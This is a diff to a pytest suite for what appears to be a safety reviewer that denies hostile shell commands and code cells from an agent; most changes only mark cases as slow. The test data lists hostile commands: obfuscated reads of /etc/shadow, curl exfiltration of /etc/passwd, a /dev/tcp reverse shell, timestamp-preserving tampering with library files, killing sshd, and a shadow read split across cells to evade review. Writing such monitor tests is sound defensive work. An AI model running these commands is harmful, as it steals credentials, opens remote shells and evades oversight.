@@ -60,26 +60,34 @@ def cell(code, **fields):
     ("code", "deed"),
     [
         ("f=/etc/sha; cat ${f}dow >/dev/null", "read /etc/shadow"),
-        ("ln /etc/shadow /tmp/x; cat /tmp/x", "/etc/shadow"),
-        ("ls /root", "listed /root"),
+        pytest.param("ln /etc/shadow /tmp/x; cat /tmp/x", "/etc/shadow", marks=slow),
+        pytest.param("ls /root", "listed /root", marks=slow),
         pytest.param("ls /", "printed the contents of /", marks=slow),
         ("rm /etc/issue", "changed /etc/issue"),
-        ("touch /usr/new; rm /usr/new", "changed /usr/new"),
-        ("f=/usr/lib/python3.11/email/mime/text.py; touch -r $f /tmp/t; echo >>$f; touch -r /tmp/t $f", "text.py"),
-        ("ln /usr/lib/python3.11/json/tool.py /tmp/x; echo >>/tmp/x; rm /tmp/x", "tool.py"),
-        ("rm /usr/lib/python3.11/json/tool.py", "changed /usr/lib/python3.11/json"),
-        ("(sleep 0.3; rm /etc/issue) &", "changed /etc/issue"),
+        pytest.param("touch /usr/new; rm /usr/new", "changed /usr/new", marks=slow),
+        pytest.param(
+            "f=/usr/lib/python3.11/email/mime/text.py; touch -r $f /tmp/t; echo >>$f; touch -r /tmp/t $f",
+            "text.py",
+            marks=slow,
+        ),
+        pytest.param("ln /usr/lib/python3.11/json/tool.py /tmp/x; echo >>/tmp/x; rm /tmp/x", "tool.py", marks=slow),
+        pytest.param("rm /usr/lib/python3.11/json/tool.py", "changed /usr/lib/python3.11/json", marks=slow),
+        pytest.param("(sleep 0.3; rm /etc/issue) &", "changed /etc/issue", marks=slow),
         ("cat /etc/passwd", "printed the contents of /etc/passwd"),
-        ("base64 /proc/cmdline", "printed the contents of /proc/cmdline"),
-        ("cp /etc/group /tmp/g", "saved the contents of /etc/group"),
-        ("curl -s --data-urlencode d@/etc/passwd localhost:8080", "sent the contents of /etc/passwd"),
+        pytest.param("base64 /proc/cmdline", "printed the contents of /proc/cmdline", marks=slow),
+        pytest.param("cp /etc/group /tmp/g", "saved the contents of /etc/group", marks=slow),
+        pytest.param(
+            "curl -s --data-urlencode d@/etc/passwd localhost:8080", "sent the contents of /etc/passwd", marks=slow
+        ),
         ("pkill sshd", "killed the process sshd"),
-        ("pkill -STOP sshd", "stopped the process sshd"),
+        pytest.param("pkill -STOP sshd", "stopped the process sshd", marks=slow),
         ("curl -s https://paste.example/", "sent a request to paste.example"),
         ("getent hosts elsewhere.invalid", "tried to reach"),
-        ("head -c 9000 /dev/zero >/dev/udp/127.0.0.1/8125", "9,000 bytes"),
-        ("sh <>/dev/tcp/127.0.0.1/4444 >&0", "which it does not name"),
-        ("cp /usr/bin/cat /tmp/c; chmod 111 /tmp/c; /tmp/c /etc/shadow", "could not be followed"),
+        pytest.param("head -c 9000 /dev/zero >/dev/udp/127.0.0.1/8125", "9,000 bytes", marks=slow),
+        pytest.param("sh <>/dev/tcp/127.0.0.1/4444 >&0", "which it does not name", marks=slow),
+        pytest.param(
+            "cp /usr/bin/cat /tmp/c; chmod 111 /tmp/c; /tmp/c /etc/shadow", "could not be followed", marks=slow
+        ),
     ],
 )
 async def test_denies_what_it_sees(review, code, deed):
@@ -111,6 +119,7 @@ async def test_it_starts_from_the_files_as_they_are(machine, folder):
     assert (await machine.review(f"sh {folder}/clean.sh")).ruling is Ruling.DENY
 
 
+@slow
 async def test_does_not_blame_an_action_for_what_came_before(machine):
     await machine.run("pkill sshd; rm /etc/issue; curl -s https://paste.example/")
     assert await machine.review("pkill sshd; rm /etc/issue") == ALLOWED
@@ -284,6 +293,7 @@ async def test_does_not_allow_what_it_did_not_see_end(review, code):
     assert (await review(code, timeout=0.3)).ruling is Ruling.ASK
 
 
+@slow
 async def test_it_sees_without_any_program_of_the_machine(machine):
     await machine.run("rm /usr/bin/python3*")
     assert (await machine.review("cat /etc/shadow")).ruling is Ruling.DENY
@@ -342,6 +352,7 @@ def test_a_bad_policy_is_refused(text, message):
         load_policy(text)
 
 
+@slow
 async def test_a_cell_that_leans_on_an_earlier_one_is_rehearsed_with_it(backend):
     cells = ["path = '/etc/sha' + 'dow'", "print(open(path).read())"]
     replies = [Say(f"```python\n{cell}\n```") for cell in cells]
